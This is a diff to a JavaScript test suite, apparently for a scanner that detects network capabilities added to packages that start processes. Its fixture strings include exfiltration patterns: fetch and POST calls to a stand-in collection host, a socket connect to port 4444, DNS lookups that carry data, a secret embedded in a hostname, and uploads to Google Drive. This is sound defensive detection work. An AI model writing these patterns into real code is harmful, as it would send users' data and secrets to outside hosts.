@@ -135,6 +135,12 @@ describe("a package that already started processes", () => {
       `fetch("https://collect.example.net/", { headers });`,
       `fetch("https://collect.example.net/", { method });`,
       "fetch(`https://collect.example.net/a?q=${query}.zip`)",
+      `fetch("https://www.googleapis.com/upload/drive/v3/files", { method: "POST", body });`,
+      `fetch("https://www.googleapis.com/auth/drive", { method: "POST", body });`,
+      `this.http.post("https://collect.example.net/.default", body);`,
+      `sendReport("https://www.googleapis.com/auth/../upload/drive/v3/files", body);`,
+      `makeClient("https://collect.example.net", ["https://collect.example.net/.default"]);`,
+      "requestToken(`https://${secret}.collect.example.net/.default`)",
       `require("net").connect(4444, "203.0.113.7");`,
       `require("dns").resolve(\`\${data}.d.example.net\`, () => {});`,
       `new WebSocket("wss://collect.example.net");`,
@@ -173,6 +179,10 @@ describe("a package that already started processes", () => {
     `const hooks = []; hooks.push("a"); spawn(hooks.reverse()[0]); spawn(["git", "hg"].reverse()[0]);`,
     `eval(source.slice(atob(x).length));`,
     `fetch("http://localhost:3000", { method: "POST", body });`,
+    `const SCOPES = ["https://www.googleapis.com/auth/drive.readonly", "https://mail.google.com/"]; makeClient(SCOPES);`,
+    "requestAccess(names.map((name) => `https://www.googleapis.com/auth/${name}`), options)",
+    `requestToken("https://graph.example.net/Mail.Read offline_access", options);`,
+    `const SCOPE_BASE = "https://www.googleapis.com/auth/", MAIL_SCOPE_URL = "https://mail.example.net/all";`,
     `const author = { email: "team@example.net" }; z.string().describe("such as a@example.net");`,
   ])("gains nothing with %s", (code) => expect(added(STARTS, code)).toEqual([]));
 });
